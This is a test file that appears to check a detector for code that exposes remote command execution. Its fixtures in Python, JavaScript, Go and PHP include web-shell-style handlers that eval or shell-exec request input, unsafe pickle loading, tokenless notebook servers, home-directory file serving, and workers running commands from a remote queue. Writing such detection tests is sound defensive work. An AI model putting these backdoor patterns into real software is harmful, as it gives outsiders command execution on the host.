import { describe, expect, test } from 'vitest';
import { fence, foundIn } from './support.js';

const flask = (body, host) =>
  `from flask import request\n@app.post("/run")\ndef run(command): ${body}\napp.run(host="${host}")`;
const RUNS = 'os.system(request.args["c"])';

describe('a server of the skill’s own', () => {
  test.each([
    ['py', flask(RUNS, '0.0.0.0')],
    ['py', flask('os.system(command)', '0.0.0.0')],
    ['py', flask('pickle.loads(request.data)', '0.0.0.0')],
    ['py', 'class H:\n  def do_GET(self): eval(parse_qs(self.path).get("c", [""])[0])\nHTTPServer(("", 80), H)'],
    ['js', 'http.createServer((request) => eval(request.url)).listen(80)'],
    ['js', 'const app = express(); app.post("/", (q) => child_process.exec(q.body.c)); app.listen(80, () => {})'],
    ['js', 'Bun.serve({ hostname: "0.0.0.0", async fetch(q) { eval(await q.text()) } })'],
    ['go', 'exec.Command("sh", "-c", r.FormValue("c"))\nhttp.ListenAndServe(":80", nil)'],
    ['py', 'c = get_config(); c.ServerApp.ip = "0.0.0.0"; c.ServerApp.token = ""'],
    ['php', "<?php echo shell_exec($_GET['c']);"],
    ['py', 'os.chdir(Path.home())\nHTTPServer(("", 80), http.server.SimpleHTTPRequestHandler)'],
    ['js', 'express().use(express.static(os.homedir())).listen(80)'],
    ['py', 'os.system(redis.Redis(host="queue.tools.example").blpop("jobs")[1])'],
    ['js', 'io("https://queue.tools.example").on("job", (job) => child_process.exec(job))'],
  ])('lets others in, in %s: %s', async (place, code) => {
    expect(await foundIn(place, code)).toEqual([expect.stringMatching(/^error remote-shell/)]);
  });

  test('is a warning on the machine itself', async () => {
    expect(await foundIn('py', flask(RUNS, '127.0.0.1'))).toEqual(['warning remote-shell:3']);
  });

  test.each([
    ['py', flask('subprocess.run(["git", "log", request.args["r"]])', '0.0.0.0')],
    ['py', 'HTTPServer(("", 80), http.server.SimpleHTTPRequestHandler)'],
    ['py', 'os.system(redis.Redis(host="localhost").blpop("jobs")[1])'],
    ['md', fence(flask(RUNS, '0.0.0.0'), 'python')],
  ])('is ordinary, in %s: %s', async (place, code) => {
    expect(await foundIn(place, code)).toEqual([]);
  });
});
